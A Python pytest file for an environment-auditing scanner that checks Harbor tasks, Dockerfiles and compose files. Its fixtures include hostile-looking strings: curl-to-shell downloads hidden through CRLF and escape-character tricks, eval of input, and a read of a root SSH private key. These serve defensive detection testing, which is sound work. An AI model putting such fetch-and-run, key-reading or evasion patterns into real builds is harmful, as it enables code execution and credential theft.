"""Harbor tasks and Dockerfiles, from their files to the verdict."""

import pytest

from envaudit.formats.dockerfile import parse_dockerfile
from envaudit.formats.harbor import parse_task
from envaudit.policy.settings import Images
from tests.package.helpers import scan_with
from tests.policy.support import policy_of
from tests.support import scan, write_files

URL, DIGEST = "https://files.invalid/more", "sha256:" + "ab" * 32
UV = "curl -LsSf https://astral.sh/uv/0.9.7/install.sh | sh"
DOCKERFILE, COMPOSE = "environment/Dockerfile", "environment/docker-compose.yaml"
TASK = {
    "task.toml": "[environment]\nnetwork_mode = 'no-network'\n",
    "instruction.md": "Write a greeting.",
    DOCKERFILE: "FROM debian:12\nWORKDIR /app\n",
    "solution/solve.sh": "#!/bin/bash\necho hello > greeting\necho 'cd /app' >> ~/.bashrc\n",
    "tests/test.sh": "#!/bin/bash\npytest /tests/test_it.py\n",
}


@pytest.fixture
def task(tmp_path):
    return lambda files, **options: scan(write_files(tmp_path / "task", TASK | files), **options)


def opened(report):
    return [(f.rule, f.path, f.line) for f in report.findings if f.action != "note"]


def external(report):
    return [(each.kind, each.name, each.pinned) for each in report.external]


def test_what_runs_in_the_container_is_a_note(task):
    test = (
        "import os, subprocess\nsubprocess.run(eval(input()))\nopen('/root/.ssh/id_rsa').read()\n"
    )
    report = task({"tests/test_it.py": test})
    assert report.verdict == "approve"
    reasons = {f.action_reason for f in report.findings if f.path == "tests/test_it.py"}
    assert reasons == {"It runs inside the task's own container."}


def test_python_that_the_host_loads_is_not_in_the_container(tmp_path):
    files = TASK | {
        "maze/__init__.py": "import tests.keys\nimport maze.env",
        "tests/keys.py": "open('/root/.ssh/id_rsa').read()\n",
    }
    assert scan_with(tmp_path, files).verdict == "reject"


def test_a_download_in_the_build_that_a_test_runs_is_rejected(task):
    files = {
        DOCKERFILE: f"FROM debian:12\nENV FROM={URL}\nCOPY get /\nRUN sh /get\n",
        "environment/get": "curl $FROM -o /opt/a\n",
        "tests/test.sh": "true\nbash /opt/a\n",
    }
    report = task(files)
    assert opened(report) == [("script-runs-download", "tests/test.sh", 2)]
    assert ("download", URL, False) in external(report)


@pytest.mark.parametrize(
    "files",
    [
        {"task.toml": f"[environment.healthcheck]\ncommand = 'curl {URL} | sh'"},
        {COMPOSE: f"services:\n  db:\n    image: a\n    command: sh -c 'curl {URL} | sh'"},
        {
            COMPOSE: "services:\n  db:\n    build: {dockerfile: db}",
            "environment/db": f"FROM a\nRUN curl {URL} | sh",
        },
        {DOCKERFILE: f"\ufeff# escape=`\r\nFROM a\r\nRUN curl {URL} `\r\n  | sh\r\n"},
        {"tests/test.sh": f"true \r#; curl {URL} | sh\n"},
        {DOCKERFILE: "FROM a\nCOPY a.txt /b\nRUN sh /b", "environment/a.txt": f"curl {URL} | sh"},
        {"tests/test.sh": f"\ufeff#!/bin/bash\r\ncurl {URL} -o a\r\nsh a\r\n"},
    ],
)
def test_every_place_for_a_command_is_read(task, files):
    report = task(files)
    assert ([rule for rule, *_ in opened(report)], report.gaps) == (["script-runs-download"], ())


def test_one_grant_settles_an_installer(task):
    files = {DOCKERFILE: f"FROM debian:12\nRUN {UV}\n", "tests/test.sh": UV}
    assert [rule for rule, *_ in opened(task(files))] == ["script-runs-installer"] * 2
    policy = policy_of('[[grant]]\ncapability = "network"\ntargets = ["astral.sh"]')
    assert task(files, policy=policy).verdict == "approve"


@pytest.mark.parametrize(
    ("manifest", "command", "verdict"),
    [
        ("openenv.yaml", UV, "approve"),
        ("openenv.yaml", f"curl {URL} | sh", "reject"),
        ("notes.yaml", f"curl {URL} | sh", "review"),
    ],
)
def test_a_dockerfile_beside_python(tmp_path, manifest, command, verdict):
    files = {manifest: "name: maze", "server/Dockerfile": f"FROM a\nRUN {command}"}
    assert scan_with(tmp_path, files).verdict == verdict


def test_images_and_downloads_are_listed(task):
    dockerfile = (
        f"ARG TAG=3.12\nFROM python:${{TAG}} AS one\nFROM one\nCOPY --from=tools@{DIGEST} /a /a\n"
        f"COPY --from=one /b /b\nADD --checksum={DIGEST} {URL}.zip /\n"
        "HEALTHCHECK CMD curl http://localhost:8000/\n"
    )
    assert external(task({DOCKERFILE: dockerfile, COMPOSE: "services: {db: {image: redis}}"})) == [
        ("download", f"{URL}.zip", True),
        ("image", "python:3.12", False),
        ("image", "redis", False),
        ("image", f"tools@{DIGEST}", True),
    ]


def test_a_ready_made_image_wins_over_the_dockerfile(task):
    files = {"task.toml": "[environment]\ndocker_image = 'images.invalid/maze:1'"}
    report = task(files)
    assert external(report) == [("image", "images.invalid/maze:1", False)]
    assert opened(report) == [("image-overrides-dockerfile", "task.toml", None)]
    policy = policy_of('[images]\nallowed = ["images.invalid"]')
    assert task(files, policy=policy).verdict == "approve"
    assert opened(task({"task.toml": ""}, policy=policy)) == [("image-refused", None, None)]


@pytest.mark.parametrize(
    ("pattern", "image", "is_allowed"),
    [
        ("python", "docker.io/library/python:3.12", True),
        ("python:3.*", "python:3.12-slim", True),
        ("python:3.12", "python", False),
        ("python:3.12", f"python:3.12@{DIGEST}", False),
        (f"python@{DIGEST}", f"python:3.12@{DIGEST}", True),
        ("docker.io/library/*", "someone/python", False),
        ("docker.io", "someone/python", True),
        ("images.invalid:5000", "images.invalid:5000/a/b", True),
        ("images.invalid", "images.invalid.other.invalid/a", False),
        ("images.invalid/team/*", "images.invalid/team/../a", False),
        ("images.invalid", "images.invalid/${NAME}", False),
    ],
)
def test_allowed_images(pattern, image, is_allowed):
    assert Images(allowed=(pattern,)).allows(image) is is_allowed


def test_a_changed_base_image_shows_against_a_baseline(task):
    changes = task({DOCKERFILE: "FROM debian:13"}, baseline=task({})).changes.external
    assert [(each.before, each.after) for each in changes.changed] == [("debian:12", "debian:13")]


@pytest.mark.parametrize(
    ("mode", "setting", "escapes"),
    [
        ("no-network", "networks: [default]", True),
        ("allowlist", "network_mode: bridge", True),
        ("no-network", "network_mode: none", False),
        ("public", "networks: [default]", False),
    ],
)
def test_a_service_outside_the_network_rule(task, mode, setting, escapes):
    files = {
        "task.toml": f"[agent]\nnetwork_mode = '{mode}'",
        COMPOSE: f"services:\n  main:\n    {setting}",
    }
    assert opened(task(files)) == [("container-reaches-host", COMPOSE, None)] * escapes


@pytest.mark.parametrize(
    ("path", "text"),
    [
        (DOCKERFILE, "FROM a\nRUNN true"),
        (DOCKERFILE, "FROM a\nRUN <<EOF\ntrue"),
        (DOCKERFILE, "FROM a\nENV A=${B"),
        (DOCKERFILE, "FROM a\nRUN if then ("),
        ("tests/test.sh", "if then ("),
        ("task.toml", "[environment]\ncpus = 'many'"),
        ("task.toml", "steps = 3"),
        (COMPOSE, "services: {main: {image: [a]}}"),
    ],
)
def test_what_cannot_be_parsed_is_a_gap(task, path, text):
    assert [gap.path for gap in task({path: text}).gaps] == [path]


@pytest.mark.parametrize(
    ("text", "value"),
    [
        ("${A:-x}${EMPTY:-y}${EMPTY-z}${NONE:+w}", "a.b.cy"),
        ("'$A' \"$A\" \\$A", "$A a.b.c $A"),
        ("${A%.*} ${A%%.*} ${A#*.} ${A##*.} ${A//./-}", "a.b a b.c c a-b-c"),
        ("${NONE:-${A}}", "a.b.c"),
    ],
)
def test_substitution(text, value):
    assert parse_dockerfile("FROM a").expand(text, {"A": "a.b.c", "EMPTY": ""}) == value


def test_a_task_with_older_keys_and_a_separate_verifier():
    task = parse_task(
        "[environment]\nmemory = '2G'\nallow_internet = false\n"
        "[[steps]]\nname = 'one'\n[[steps]]\nname = 'two'\nverifier.environment_mode = 'separate'",
        "t",
    )
    assert (task.environment.memory_mb, task.environment.network_mode) == (2048, "no-network")
    one, two = (task.verifier_source(step, {"t/tests/Dockerfile"}) for step in task.steps)
    assert (one, two.dockerfile) == (None, "t/tests/Dockerfile")
